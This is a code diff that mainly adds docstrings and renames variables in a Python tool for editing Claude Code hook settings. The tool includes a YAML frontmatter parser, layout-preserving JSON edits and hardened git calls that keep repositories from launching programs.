+        match = name.endswith(".hooktool-tmp") and LEFTOVER_NAME.fullmatch(name)
+        if match and not is_another_process(int(match[1])):
             with contextlib.suppress(OSError):
                 (folder / name).unlink()
 
 
 def is_another_process(pid: int) -> bool:
+    """Whether a process with this pid is running, other than this process."""
     try:
         os.kill(pid, 0)
     except OSError as error:
@@ -5745,16 +6245,19 @@ def write_if_changed(path: Path, data: bytes) -> None:
 
 
 class Caches:
-    may_be_written = True  # not in a command that promises to write nothing
+    """A global switch for `save_cache`."""
+
+    may_be_written = True  # False in a command that promises to write nothing, as --dry-run does
 
 
 @cache
 def cache_seed() -> int:
-    """Return a checksum of this file and this Python, so that no other trusts our caches."""
+    """Return a checksum of this file and the Python version. A change voids every cache."""
     return zlib.crc32(Path(__file__).read_bytes() + sys.version.encode())
 
 
 def cache_sum(data: bytes | memoryview) -> bytes:
+    """Return the 4-byte checksum that ends a cache file."""
     return zlib.crc32(data, cache_seed()).to_bytes(4, "big")
 
 
@@ -5770,7 +6273,8 @@ def load_cache(name: str) -> Any:
 def save_cache(name: str, value: Any) -> None:
     """Save a value, if hooktool is installed and the disk allows. Nothing depends on a cache.
 
-    Unlike the runtime's cache, this takes any size, and ties the value to this very file.
+    Unlike `save_runtime_cache`, this takes a value of any size, and only an identical hooktool.py
+    can load it.
     """
     if Caches.may_be_written and exists(our_path()):
         data = marshal.dumps(value)
@@ -5781,18 +6285,24 @@ def save_cache(name: str, value: Any) -> None:
 # --- Outside programs ---
 # A cloned project must not be able to choose a program that we start.
 
+# Settings for every git call, so that a repository cannot make git run a program.
 GIT_SAFETY = ("core.fsmonitor=false", "core.hooksPath=/dev/null", "safe.bareRepository=explicit")
 INDEX_WRITERS = ("update-index", "read-tree", "write-tree")  # these may run a filter on any file
 
 
 class GitEntry(NamedTuple):
+    """A file in git's index or in a commit: its mode, and the id of its blob."""
+
     mode: int
     blob: str
 
 
 @cache
 def trusted_folders(root: Path | None) -> list[str]:
-    """Return our PATH without the entries that a project could fill: relative ones, and its own."""
+    """Return the folders on PATH, except relative ones and those in the project's checkout.
+
+    A project that contains the home folder is exempt, since it holds the user's own programs.
+    """
     entries = os.environ.get("PATH", os.defpath).split(":")
     folders = [folder for folder in entries if folder.startswith("/")]
     if root is None or is_inside(real_path(getenv("HOME")), str(root)):
@@ -5806,16 +6316,21 @@ def trusted_folders(root: Path | None) -> list[str]:
 
 
 def trusted_environment(root: Path | None) -> dict[str, str]:
+    """Return our environment, with PATH reduced to `trusted_folders`."""
     return {**os.environ, "PATH": ":".join(trusted_folders(root)) or "/usr/bin:/bin"}
 
 
 def run_git(root: Path, *args: str, feed: bytes = b"", index: Path | None = None) -> bytes:
-    """Run git and return its output. It runs no program that the repository names."""
+    """Run git in `root` and return its stdout. Raise ExpectedError if git fails.
+
+    `feed` is git's stdin, and `index` an alternative index file. Git is set up to run no program
+    that the repository names.
+    """
     env = trusted_environment(root)
     for name in ("GIT_DIR", "GIT_WORK_TREE", "GIT_INDEX_FILE"):
         env.pop(name, None)
-    env["GIT_CEILING_DIRECTORIES"] = real_path(getenv("HOME"))  # home claims no folder below it
-    env["GIT_ALLOW_PROTOCOL"] = "none"  # or a missing object is fetched, by any program
+    env["GIT_CEILING_DIRECTORIES"] = real_path(getenv("HOME"))  # ignore a repository at ~
+    env["GIT_ALLOW_PROTOCOL"] = "none"  # fetching a missing object could run any program
     if index:
         env["GIT_INDEX_FILE"] = str(index)
     settings = list(GIT_SAFETY)
@@ -5824,15 +6339,15 @@ def run_git(root: Path, *args: str, feed: bytes = b"", index: Path | None = None
     argv = ["git", "-C", str(root)]
     for setting in settings:
         argv += ["-c", setting]
-    done = subprocess.run([*argv, *args], input=feed, capture_output=True, env=env, cwd="/")
-    if done.returncode:
-        cause = decode_path(done.stderr).strip().partition("\n")[0]
+    process = subprocess.run([*argv, *args], input=feed, capture_output=True, env=env, cwd="/")
+    if process.returncode:
+        cause = decode_path(process.stderr).strip().partition("\n")[0]
         raise ExpectedError(f"git {args[0]} failed in {tilde_path(root)}: {cause}")
-    return done.stdout
+    return process.stdout
 
 
 def ask_git(root: Path, *args: str) -> str | None:
-    """Return git's answer without its last newline; None if it fails, or is not installed."""
+    """Return git's stdout without the final newline; None if git fails or is not installed."""
     try:
         return decode_path(run_git(root, *args)).removesuffix("\n")
     except (ExpectedError, OSError, ValueError):
@@ -5841,7 +6356,7 @@ def ask_git(root: Path, *args: str) -> str | None:
 
 @cache
 def git_settings(root: Path) -> dict[str, str]:
-    """Map each setting in force in a repository to the scope that decides it."""
+    """Map each git setting in force to the scope that sets it, such as "local" or "global"."""
     listing = run_git(root, "config", "--list", "--name-only", "--show-scope", "-z")
     fields = decode_path(listing).split("\0")
     scopes, names = fields[::2], fields[1::2]
@@ -5852,7 +6367,7 @@ def filters_off(root: Path) -> Iterator[str]:
     """Yield the git settings that switch off each filter, since a filter runs a program."""
     names = [name for name in git_settings(root) if name.startswith("filter.")]
     for driver in {name.rpartition(".")[0] for name in names}:
-        if "=" in driver:
+        if "=" in driver:  # `git -c NAME=VALUE` would split the name there
             cause = f"{tilde_path(root)} has a git filter that cannot be switched off"
             raise ExpectedError(f"{cause}, so its index was left alone")
         yield from (f"{driver}.clean=", f"{driver}.process=", f"{driver}.required=false")
@@ -5860,21 +6375,23 @@ def filters_off(root: Path) -> Iterator[str]:
 
 @cache
 def git_prefix(root: Path) -> str:
-    """Return the path to a project from the top of its repository, where git's names start."""
+    """Return the project's path from the top of its repository, such as "app/", or ""."""
     return decode_path(run_git(root, "rev-parse", "--show-prefix"))[:-1]
 
 
 def git_name(root: Path, path: Path) -> str:
+    """Return a file's path from the top of the repository."""
     return git_prefix(root) + str(path.relative_to(root))
 
 
 def git_entries(root: Path, listing: str, *args: str) -> dict[Path, GitEntry]:
-    """Parse the files that `ls-files --stage` or `ls-tree` lists."""
+    """Run `listing`, which is "ls-files" (with --stage) or "ls-tree", and parse its entries."""
     entries = {}
     for line in decode_path(run_git(root, listing, "-z", *args)).split("\0")[:-1]:
-        facts, name = line.split("\t", 1)
-        mode, *others = facts.split()
-        blob = max(others, key=len)  # one lists "mode blob stage", and the other "mode type blob"
+        metadata, name = line.split("\t", 1)
+        mode, *others = metadata.split()
+        # ls-files prints "mode blob stage", and ls-tree "mode type blob". The id is the longest.
+        blob = max(others, key=len)
         entries[root / name] = GitEntry(int(mode, 8), blob)
     return entries
 
@@ -5896,40 +6413,46 @@ def tracked_under(root: Path, *paths: str) -> list[Path]:
 
 MAX_FRONTMATTER = 256 << 10
 YAML_GAP = r"(?:\s+|#.*)*"  # white space and comments
-YAML_DASH = r"-(?=\s)"
+YAML_DASH = r"-(?=\s)"  # the start of a list item
+# A quoted or unquoted key and its colon. Group 1 is the key, with any quotes.
 YAML_KEY = r"""("[^"\\\n]*"|'[^'\n]*'|[\w$][\w$./ -]*):(?=\s)"""
+# A "double-quoted" string with backslash escapes, or a 'single-quoted' one with '' for a quote.
 YAML_QUOTED = r""""(?:[^"\\]|\\[\s\S])*"|'(?:[^']|'')*'"""
 # `|` or `>`, then perhaps a digit for the indent, with a `+` or `-` before or after it.
 YAML_BLOCK_HEADER = r"([|>])([+-]?)([1-9]?)([+-]?)(?:[ \t]+(?:#.*)?)?(?=\n)"
+# What may follow a value on its line: spaces and a comment.
 YAML_LINE_END = r"[ \t]*(?:(?<=\s)#.*)?(?=\n)"
-# A plain value is one without quotes: how it may not start, and one character of it. "In flow"
-# means inside [...] or {...}.
+# A plain value is an unquoted one. YAML_PLAIN_START rules out a special first character, and the
+# next two patterns each match one character of the value. "In flow" means inside [...] or {...}.
 YAML_PLAIN_START = r"""(?![-?]\s|[&*!|>%@`"'#,\]}])"""
 YAML_PLAIN = r"(?:[^\s:]|:(?!\s))"
 YAML_PLAIN_IN_FLOW = r"(?:[^\s:,\[\]{}]|:(?![\s,\[\]{}]))"
 # In double quotes: an escape, with group 1 for what follows the backslash, or else white space.
 YAML_ESCAPE = r"\\(x[0-9a-fA-F]{2}|u[0-9a-fA-F]{4}|U[0-9a-fA-F]{8}|\n[ \t\n]*|.)|[ \t\n]+"
 YAML_WORDS = {"true": True, "false": False, "null": None, "~": None}
+# The character after a backslash -> the character that the escape stands for.
 YAML_ESCAPES = dict(zip('0abt\tnvfre "/\\N_LP', '\0\a\b\t\t\n\v\f\r\x1b "/\\\x85\xa0\u2028\u2029'))
 compiled_regex: Callable[[str], re.Pattern[str]] = cache(re.compile)  # quicker than re's own cache
 
 
 class Span(NamedTuple):
-    """Where a value lies in a file's text."""
+    """The offsets of a value in a file's text."""
 
     start: int
-    inner: int  # past its opening quote, bracket or block header
+    inner: int  # just past the opening quote, bracket or block header
     end: int
 
 
 class Unreadable(ValueError):
+    """Frontmatter that cannot be parsed. `line` is the line number in the file, from 1."""
+
     def __init__(self, line: int, cause: str) -> None:
         super().__init__(cause)
         self.line = line
 
 
 def fold_lines(text: str) -> str:
-    """In a plain or quoted scalar one line break is a space, and each further one is itself."""
+    """Apply YAML line folding: one line break becomes a space, and N breaks become N - 1."""
 
     def fold(gap: re.Match[str]) -> str:
         breaks = gap[0].count("\n")
@@ -5950,14 +6473,17 @@ def plain_value(text: str) -> Any:
 
 
 def plain_scalar_pattern(least_indent: int, in_flow: bool) -> str:
-    """Make a regex for an unquoted value: words, up to a comment or a line with less indent."""
+    """Return a regex for an unquoted value, which ends at a comment or a less indented line."""
     word = (YAML_PLAIN_IN_FLOW if in_flow else YAML_PLAIN) + "+"
     next_line = r"[ \t]*\n(?:[ \t]*\n)*" + " " * least_indent + " *"
     return rf"{YAML_PLAIN_START}{word}(?:(?:[ \t]+|{next_line})(?!#){word})*"
 
 
 def frontmatter_lines(text: str) -> list[str]:
-    """Return the lines up to the closing fence, the opening one included."""
+    """Return the frontmatter's lines, with the opening `---` but without the closing one.
+
+    Return [] if the text has no frontmatter.
+    """
     lines = text.split("\n")
     fences = (row for row, line in enumerate(lines) if line.lstrip("\ufeff").rstrip() == "---")
     opening = next(fences, None)
@@ -5978,27 +6504,34 @@ def line_ends(lines: Iterable[str]) -> list[int]:
 
 
 class Frontmatter:
-    """Reads `name` and `hooks`, and passes over the other keys, which are often not YAML at all."""
+    """A recursive-descent parser for the YAML frontmatter of an agent, skill or slash command.
+
+    Only `name` and `hooks` are parsed as YAML. Other keys are kept as raw text, since their values
+    are often not valid YAML. `spans` records where each parsed value is in the file, so that the
+    value can be edited in place. A `keys` argument is the path to the value being parsed, such as
+    ("hooks", "Stop", 0).
+    """
 
     def __init__(self, text: str) -> None:
         raw = frontmatter_lines(text)
         body = [line.removesuffix("\r") for line in raw[1:]]
-        if "\n\t" in text:  # not YAML, but the client takes a tab for two spaces
+        if "\n\t" in text:  # invalid YAML, but Claude Code reads a leading tab as two spaces
             body = [re.sub(r"^\t+", lambda tabs: "  " * len(tabs[0]), line) for line in body]
+        # An empty first line stands for the opening `---`, so line numbers match the file.
         self.text = "\n".join(["", *body, ""])
-        self.at = 0
-        # Where each line ends in our tidied text and in the file, for `offset`.
+        self.at = 0  # the cursor: an offset in `self.text`
+        # Where each line ends in `self.text` and in the original file, for `offset`.
         self.ends = line_ends(["", *body])
         self.ends_in_file = [end - line.endswith("\r") for line, end in zip(raw, line_ends(raw))]
         self.spans: dict[Keys, Span] = {}
 
     def offset(self, at: int) -> int:
-        """Map an index in our tidied text to the index in the file."""
+        """Convert an offset in the normalized `self.text` to the offset in the original file."""
         row = min(bisect_right(self.ends, at), len(self.ends) - 1)
         return self.ends_in_file[row] - (self.ends[row] - at)
 
     def mark(self, keys: Keys, start: int, inner: int, end: int) -> None:
-        """Note where the value at `keys` lies."""
+        """Record the span of the value at `keys`, given offsets in `self.text`."""
         if len(keys) > MAX_DEPTH:
             self.fail(TOO_DEEP)
         self.spans[keys] = Span(self.offset(start), self.offset(inner), self.offset(end))
@@ -6007,33 +6540,39 @@ class Frontmatter:
         raise Unreadable(self.text.count("\n", 0, self.at) + 1, cause)
 
     def peek(self, pattern: str) -> re.Match[str] | None:
+        """Match a regex at the cursor, without moving the cursor."""
         return compiled_regex(pattern).match(self.text, self.at)
 
     def take(self, pattern: str) -> re.Match[str] | None:
-        if found := self.peek(pattern):
-            self.at = found.end()
-        return found
+        """Match a regex at the cursor, and move the cursor past the match."""
+        if match := self.peek(pattern):
+            self.at = match.end()
+        return match
 
     def take_text(self, pattern: str) -> str:
-        found = self.take(pattern)
-        return found[0] if found else ""
+        """Like `take`, but return the matched text, or "" if there is no match."""
+        match = self.take(pattern)
+        return match[0] if match else ""
 
     def skip_to_token(self) -> int:
-        """Move to the next token and give its column, or -1 at the end."""
+        """Skip white space and comments. Return the next token's column, or -1 at the end."""
         self.take(YAML_GAP)
         if self.at >= len(self.text):
             return -1
         return self.at - self.text.rfind("\n", 0, self.at) - 1
 
     def read(self) -> Json:
-        """Return the top-level keys and their values. A stray line fails only beside `hooks`."""
+        """Return the top-level keys and their values.
+
+        A repeated key, or a line that is not a key, is an error only if there is a `hooks` key.
+        """
         data: Json = {}
         has_hooks = re.search(r"""(?m)^ *["']?hooks["']? *:""", self.text)
         key_column = self.skip_to_token()
         while (column := self.skip_to_token()) >= 0:
-            found = column == key_column and self.take(YAML_KEY)
-            key = found[1].strip("\"' ") if found else ""
-            if has_hooks and (not found or key in data):
+            key_match = column == key_column and self.take(YAML_KEY)
+            key = key_match[1].strip("\"' ") if key_match else ""
+            if has_hooks and (not key_match or key in data):
                 self.fail("a line that is not a key of its own")
             if key == "hooks":
                 data[key] = self.node((key,), key_column, after_key=True)
@@ -6042,29 +6581,37 @@ class Frontmatter:
         return data
 
     def loose_value(self, key: str, top: int) -> Any:
-        """Read all the text up to the next key; for `name`, its YAML value if it has one."""
+        """Read the value of a top-level key other than `hooks`, and return it as raw text.
+
+        For `name`, return the parsed YAML value if it is valid. `top` is the column of the
+        top-level keys.
+        """
         start = self.at
         name = None
         if key == "name":
             with contextlib.suppress(Unreadable):
                 name = self.node((key,), top, after_key=True)
         self.at = start
-        # The rest of this line, and the lines after it that are deeper, comments, items or blank.
+        # The rest of this line, then any indented lines, comments, list items and blank lines.
         up_to_next_key = rf".*(?:\n+(?: {{{top}}}[ #-].*| *$))*"
         text = self.take_text(up_to_next_key)
         return name or text.strip()
 
     def node(self, keys: Keys, parent_indent: int, after_key: bool) -> Any:
-        """Read the value after a key or a dash that stands in column `parent_indent`."""
-        before = self.at
+        """Parse the value that follows a key or a list dash. Return None if the value is empty.
+
+        `parent_indent` is the column of that key or dash.
+        """
+        start = self.at
         column = self.skip_to_token()
-        self.mark(keys, before, before, before)
-        on_new_line = "\n" in self.text[before : self.at]
+        self.mark(keys, start, start, start)
+        on_new_line = "\n" in self.text[start : self.at]
         is_list = bool(self.peek(YAML_DASH))
-        # The dashes of a list may stand right below its key. All else must be indented further.
+        # A list's dashes may be in the same column as its key. Other values must be indented.
         least_column = parent_indent if is_list and after_key else parent_indent + 1
         if on_new_line and column < least_column:
             return None
+        # A nested list or mapping may start on the same line as a dash, but not as a key.
         if (on_new_line or not after_key) and (is_list or self.peek(YAML_KEY)):
             return self.block(keys, column, is_list)
         value = self.scalar(keys, parent_indent)
@@ -6073,12 +6620,12 @@ class Frontmatter:
         return value
 
     def block(self, keys: Keys, column: int, is_list: bool) -> Any:
-        """Read a list or a mapping whose items each begin in this column."""
+        """Parse an indented list or mapping whose items each begin in `column`."""
         self.mark(keys, self.at, self.at, self.at)
         items: dict[Any, Any] = {}
         item_start = YAML_DASH if is_list else YAML_KEY
-        while self.skip_to_token() == column and (found := self.take(item_start)):
-            key = len(items) if is_list else found[1].strip().strip("\"'")
+        while self.skip_to_token() == column and (match := self.take(item_start)):
+            key = len(items) if is_list else match[1].strip().strip("\"'")
             if key in items:
                 self.fail(f"the key {key} appears twice")
             items[key] = self.node((*keys, key), column, after_key=not is_list)
@@ -6087,7 +6634,7 @@ class Frontmatter:
         return list(items.values()) if is_list else items
 
     def scalar(self, keys: Keys, parent_indent: int, in_flow: bool = False) -> Any:
-        """Read a value that is no block: in brackets, after `|` or `>`, quoted, or plain."""
+        """Parse any value that `block` does not: in brackets, after `|` or `>`, quoted or plain."""
         start = self.at
         if self.peek(r"[\[{]"):
             return self.flow(keys, parent_indent)
@@ -6103,6 +6650,7 @@ class Frontmatter:
         return plain_value(fold_lines(text))
 
     def unquote(self, quoted: str) -> str:
+        """Return the value of a single- or double-quoted string, given with its quotes."""
         if quoted[0] == "'":
             return fold_lines(quoted[1:-1]).replace("''", "'")
         return re.sub(YAML_ESCAPE, self.unescape, quoted[1:-1])
@@ -6112,7 +6660,7 @@ class Frontmatter:
         code = found[1]
         if code is None:  # white space
             return fold_lines(found[0])
-        if code[0] == "\n":  # a backslash at the end of a line takes that line break away
+        if code[0] == "\n":  # a backslash at the end of a line removes that line break
             return "\n" * (code.count("\n") - 1)
         try:
             return YAML_ESCAPES.get(code) or chr(int(code[1:], 16))
@@ -6120,9 +6668,9 @@ class Frontmatter:
             self.fail(f"the unknown escape \\{code}")
 
     def read_block_scalar(self, keys: Keys, parent_indent: int, header: re.Match[str]) -> str:
-        """Read the lines after `|` or `>`. The header may set their indent and their end."""
+        """Parse the multi-line string after `|` or `>`. `header` matches YAML_BLOCK_HEADER."""
         style, sign_before, stated_indent, sign_after = header.groups()
-        first_line = self.peek(r"(?:\n *(?=\n))*\n( *)")  # the indent of the first with any text
+        first_line = self.peek(r"(?:\n *(?=\n))*\n( *)")  # group 1: the first text line's indent
         indent = parent_indent + int(stated_indent or 1)
         if first_line and not stated_indent:
             indent = max(indent, len(first_line[1]))
@@ -6141,7 +6689,7 @@ class Frontmatter:
         else:
             ending = "\n"
         if style == ">":  # breaks fold only between lines that are not indented further
-            foldable = r"(?m)^([^ \t\n].*)\n(\n*)(?=[^ \t\n])"  # a line, and the empty ones after
+            foldable = r"(?m)^([^ \t\n].*)\n(\n*)(?=[^ \t\n])"  # a line, then any empty lines
             content = re.sub(foldable, lambda line: line[1] + (line[2] or " "), content)
         return content + ending
 
@@ -6162,6 +6710,7 @@ class Frontmatter:
         return list(items.values()) if is_list else items
 
     def read_flow_key(self, keys: Keys, parent_indent: int, earlier: Json) -> str:
+        """Parse `key:` inside {...} and return the key. `earlier` holds the items parsed so far."""
         key = self.scalar((*keys, None), parent_indent, in_flow=True)
         if not isinstance(key, str) or key in earlier or not self.take(r"\s*:\s*"):
             self.fail("expected a key of its own and a colon")
@@ -6171,13 +6720,14 @@ class Frontmatter:
 # --- Documents ---
 # An edit replaces only the bytes of one value, so the user's layout and encoding survive.
 
-# Our prefix ends in a line break, which plain and single-quoted YAML cannot spell on one line. So
-# such a string is put in double quotes, and the spelling of the break says which quote it had.
+# The wrapper prefix ends in a newline, for which unquoted and single-quoted YAML have no escape. So
+# wrapping converts such a string to double quotes. This table maps the original quote to the escape
+# that is used for the newline, which lets unwrapping restore the original quoting.
 LINE_BREAKS = {'"': r"\n", "": r"\x0a", "'": r"\u000a"}
 
 
 def to_json(value: Any, indent: str | None = None) -> str:
-    """Encode as the client does, but escape lone surrogates, which no encoding can hold."""
+    """Encode JSON as Claude Code does, but escape lone surrogates, which cannot be encoded."""
     text = json.dumps(value, ensure_ascii=False, indent=indent)
     return text.encode(errors="backslashreplace").decode()
 
@@ -6188,19 +6738,21 @@ def deep_copy(data: Json) -> Json:
 
 
 def check_depth(value: Any) -> None:
-    """Raise TooDeep if a value is nested past the limit."""
+    """Raise TooDeep if a dict or list is nested more than MAX_DEPTH levels deep."""
     level = [value]
     for _ in range(MAX_DEPTH):
-        inside: list[Any] = []
-        for holder in level:
-            inside += holder.values() if isinstance(holder, dict) else holder
-        level = [item for item in inside if isinstance(item, (dict, list))]
+        children: list[Any] = []
+        for container in level:
+            children += container.values() if isinstance(container, dict) else container
+        level = [item for item in children if isinstance(item, (dict, list))]
         if not level:
             return
     raise TooDeep(TOO_DEEP)
 
 
 class Edit(NamedTuple):
+    """A replacement of the characters from offset `start` up to `end` with `text`."""
+
     start: int
     end: int
     text: str
@@ -6208,28 +6760,36 @@ class Edit(NamedTuple):
 
 def apply_edits(text: str, edits: Iterable[Edit]) -> str:
     pieces = []
-    at = 0
+    offset = 0
     for edit in sorted(edits):
-        pieces += [text[at : edit.start], edit.text]
-        at = edit.end
-    return "".join(pieces) + text[at:]
+        pieces += [text[offset : edit.start], edit.text]
+        offset = edit.end
+    return "".join(pieces) + text[offset:]
 
 
 class ReadError(NamedTuple):
+    """Why a Document could not be read or parsed."""
+
     line: int
     cause: str
-    is_invalid_json: bool = False  # False if only we cannot read it, and the client may
+    is_invalid_json: bool = False  # if False, Claude Code may still be able to read the file
 
 
 class Scalar(NamedTuple):
-    """A string as a file spells it, to put text in front of it or take that away again."""
+    """The source text of a JSON or YAML string, for adding or removing the wrapper prefix.
 
-    opening: str  # its quote or block header
-    rest: str
-    newline: str
+    The string "ls -l" is split into the opening `"` and the rest, `ls -l"`.
+    """
+
+    opening: str  # the opening quote or block header; empty for an unquoted string
+    rest: str  # everything after that, including any closing quote
+    newline: str  # the file's line ending
 
     def line_breaks(self) -> dict[str, str]:
-        """Map each opening that the string may have had to the spelling of our line break."""
+        """Map each opening that the string may have had before wrapping to its newline escape.
+
+        A block scalar has no escapes, so there the newline is a real line break and the indent.
+        """
         indent = self.opening.rpartition("\n")[2]
         if self.opening.startswith("|"):
             return {self.opening: self.newline + indent}
@@ -6238,31 +6798,34 @@ class Scalar(NamedTuple):
         return LINE_BREAKS
 
     def after(self, front: str) -> str:
-        """Return the string's spelling with `front` put before its content."""
-        spelt_front = front.replace("\n", self.line_breaks()[self.opening])
+        """Return the string's source text with `front` inserted at the start of its content."""
+        escaped_front = front.replace("\n", self.line_breaks()[self.opening])
         needs_double_quotes = "\n" in front and self.opening in ("", "'")
         if not needs_double_quotes:
-            return self.opening + spelt_front + self.rest
+            return self.opening + escaped_front + self.rest
         content = self.rest
         if self.opening == "'":
             content = content[:-1].replace("''", "'")  # without its closing quote
-        elif "\n" in content:  # the client folds no CRLF inside quotes
+        elif "\n" in content:  # Claude Code does not fold CRLF line breaks inside quotes
             raise ExpectedError("its command runs over several lines; put it on one, or after `>`")
         escaped = content.replace("\\", "\\\\").replace('"', '\\"')
-        return f'"{spelt_front}{escaped}"'
+        return f'"{escaped_front}{escaped}"'
 
     def without(self, front: str) -> Scalar | None:
-        """The inverse of `after`; None if the front has since been spelt otherwise."""
+        """Undo `after`. Return None if the text does not start with `front` as `after` wrote it."""
         if self.rest.startswith(front) and "\n" not in front:
             return self._replace(rest=self.rest.removeprefix(front))
         for opening, line_break in self.line_breaks().items():
-            line = front.replace("\n", line_break)
-            if self.rest.startswith(line):
-                return self._replace(rest=self.rest.removeprefix(line)).requoted(opening)
+            escaped_front = front.replace("\n", line_break)
+            if self.rest.startswith(escaped_front):
+                return self._replace(rest=self.rest.removeprefix(escaped_front)).requoted(opening)
         return None
 
     def requoted(self, opening: str) -> Scalar:
-        """Take off the double quotes that `after` put on, unless an edit has since needed them."""
+        """Restore the original quoting, `opening`, of a string that `after` double-quoted.
+
+        The double quotes stay if the user has since added an escape that needs them.
+        """
         if opening == self.opening:
             return self
         our_escape = r'\\([\\"])'  # `after` escapes only backslashes and double quotes
@@ -6270,13 +6833,17 @@ class Scalar(NamedTuple):
         if has_other_escapes:
             return self
         text = re.sub(our_escape, r"\1", self.rest[:-1])
-        if opening:
+        if opening:  # a single quote
             text = text.replace("'", "''") + "'"
         return Scalar(opening, text, self.newline)
 
 
 class Document:
-    """A settings file, or Markdown with frontmatter. An edit gives a new document."""
+    """A JSON settings file, or Markdown with frontmatter. Each edit returns a new Document.
+
+    `raw` is None if the file is missing or unreadable. A parse error is stored in `error`, not
+    raised. A `keys` argument is the path to a value, such as ("hooks", "Stop", 0).
+    """
 
     def __init__(self, path: Path, raw: bytes | None, error: ReadError | None = None) -> None:
         self.path = path
@@ -6326,10 +6893,13 @@ class Document:
         return value_at(self.data, keys)
 
     def members(self, keys: Keys) -> dict[Any, Member]:
-        """Return the members at `keys` by their own keys. Of duplicates, the last counts."""
+        """Return the members of the JSON object or array at `keys`, by key or index.
+
+        If a key is repeated, the last member with that key wins.
+        """
         if keys not in self.known_members:
-            found = members(self.text, self.span(keys).start)
-            self.known_members[keys] = {member.key: member for member in found}
+            parsed = members(self.text, self.span(keys).start)
+            self.known_members[keys] = {member.key: member for member in parsed}
         return self.known_members[keys]
 
     def span(self, keys: Keys) -> Span:
@@ -6343,25 +6913,28 @@ class Document:
         return Span(member.value_start, member.value_start + 1, member.end)
 
     def line(self, keys: Keys) -> int:
+        """Return the line number of the value at `keys`, or of the error if parsing failed."""
         if self.error:
             return self.error.line
         return bisect_right(self.line_ends, self.span(keys).start) + 1
 
     def line_before(self, at: int) -> str:
+        """Return the text from the start of the line up to the offset `at`."""
         return self.text[self.text.rfind("\n", 0, at) + 1 : at]
 
     def uncertain(self) -> ExpectedError:
+        """Return the error to raise when an edit would not give the intended result."""
         return ExpectedError(f"cannot edit {tilde_path(self.path)} with certainty")
 
     def spliced(self, *edits: Edit) -> Document:
-        """Return the document with these edits to its text. Raise if it no longer parses."""
+        """Return a new document with the edits applied. Raise if it is too large or invalid."""
         text = apply_edits(self.text, edits)
         try:
             raw = text.encode(encoding_of(self.raw or b""), "surrogateescape")
         except UnicodeError:
             raise self.uncertain() from None
         limit = MAX_FILE
-        if self.is_json and len(self.raw or b"") <= MAX_SETTINGS:  # the client must still load it
+        if self.is_json and len(self.raw or b"") <= MAX_SETTINGS:  # keep it loadable by Claude Code
             limit = MAX_SETTINGS
         if len(raw) > limit:
             path = tilde_path(self.path)
@@ -6372,10 +6945,10 @@ class Document:
         return result
 
     def with_commands(self, changes: Mapping[Keys, Form]) -> Document:
-        """Set commands. Wrapping one can be undone exactly.
+        """Return a new document with these commands replaced. Wrapping can be undone exactly.
 
-        In JSON an exact edit always works, so all are made at once. In frontmatter one may fail,
-        so each is made and verified by itself.
+        In JSON an exact edit always works, so all edits are made at once. In frontmatter an exact
+        edit may fail, so each edit is made and verified separately.
         """
         if self.is_json:
             edits = [self.exact_edit(keys, form) for keys, form in changes.items()]
@@ -6388,12 +6961,12 @@ class Document:
             except ExpectedError:
                 if not ShellForm(document.get(keys)).is_wrapped:
                     raise
-                # It was edited while wrapped, and now needs its quotes.
+                # The user edited the command while it was wrapped, and it now needs quotes.
                 document = document.verified_edit({keys: form}, [document.plain_edit(keys, form)])
         return document
 
     def verified_edit(self, changes: Mapping[Keys, Form], edits: Iterable[Edit]) -> Document:
-        """Make the edits, then read the result back and compare."""
+        """Apply the edits, and raise unless the parsed result differs by exactly `changes`."""
         expected = deep_copy(self.data)
         for keys, form in changes.items():
             value_at(expected, keys[:-1])[keys[-1]] = form.text
@@ -6403,11 +6976,16 @@ class Document:
         return result
 
     def plain_edit(self, keys: Keys, form: Form) -> Edit:
+        """Return an edit that rewrites a whole command as a JSON string, which is also YAML."""
         span = self.span(keys)
         return Edit(span.start, span.end, to_json(form.text))
 
     def exact_edit(self, keys: Keys, form: Form) -> Edit:
-        """Make the edit for one command. If only its prefix changes, it keeps its spelling."""
+        """Return an edit that changes only a command's prefix, keeping its quotes and escapes.
+
+        Fall back to `plain_edit` if the command itself changes, or the old prefix is not written as
+        `Scalar.after` would write it.
+        """
         start, inner, end = self.span(keys)
         old = ShellForm(self.get(keys))
         scalar = Scalar(self.text[start:inner], self.text[inner:end], self.newline)
@@ -6417,23 +6995,29 @@ class Document:
         return self.plain_edit(keys, form)
 
     def with_field(self, handler: Keys, key: str, word: str) -> Document:
-        """Give a handler one more field. In frontmatter it gets a line after the command."""
+        """Return a new document with the field `key: word` added to the handler at `handler`.
+
+        In frontmatter the field goes on a new line after the command, and `word` is not quoted.
+        """
         if self.is_json:
             return self.with_member(handler, key, word)
-        command = self.span((*handler, "command"))
-        rest_of_line = self.text[command.end :].partition("\n")[0].rstrip("\r")
-        at = command.end + len(rest_of_line)
-        line = self.line_before(command.start)
+        command_span = self.span((*handler, "command"))
+        rest_of_line = self.text[command_span.end :].partition("\n")[0].rstrip("\r")
+        line_end = command_span.end + len(rest_of_line)
+        line = self.line_before(command_span.start)
         margin = line[: skip_over(line, 0, " \t-")].replace("-", " ")  # a list's dash is indent too
-        result = self.spliced(Edit(at, at, f"{self.newline}{margin}{key}: {word}"))
+        result = self.spliced(Edit(line_end, line_end, f"{self.newline}{margin}{key}: {word}"))
         if result.get(handler) != {**self.get(handler), key: word}:
             raise self.uncertain()
         return result
 
     def with_member(self, keys: Keys, key: str | None, value: Any) -> Document:
-        """Add to the JSON object (with no key, the array) at `keys`, laid out like the rest."""
+        """Return a new document with a member appended to the JSON object or array at `keys`.
+
+        `key` is None for an array. The member is formatted like the text around it.
+        """
         label = f"{to_json(key)}: " if key else ""
-        indents = re.findall(r"\n([ \t]+)", self.text[:4096])
+        indents = re.findall(r"\n([ \t]+)", self.text[:4096])  # a sample, to guess the indent
         one_indent = indents[0] if indents else "  "
         on_one_line = label + to_json(value)
         on_own_lines = f"\n{label}{to_json(value, one_indent)}"
@@ -6444,33 +7028,35 @@ class Document:
             else:
                 text = "," + on_own_lines.replace("\n", self.margin_at(last.start))
             return self.spliced(Edit(last.end, last.end, text))
-        empty = self.span(keys)
+        container = self.span(keys)
         if keys and "\n" not in self.text.strip():  # the whole file is one line
             text = on_one_line
         else:
-            margin = self.margin_at(empty.start)
+            margin = self.margin_at(container.start)
             text = on_own_lines.replace("\n", margin + one_indent) + margin
-        return self.spliced(Edit(empty.inner, empty.end - 1, text))
+        return self.spliced(Edit(container.inner, container.end - 1, text))
 
     def margin_at(self, at: int) -> str:
-        """Return a line break, and the indent of the line that holds `at`."""
+        """Return a line break followed by the indent of the line that contains the offset `at`."""
         line = self.line_before(at)
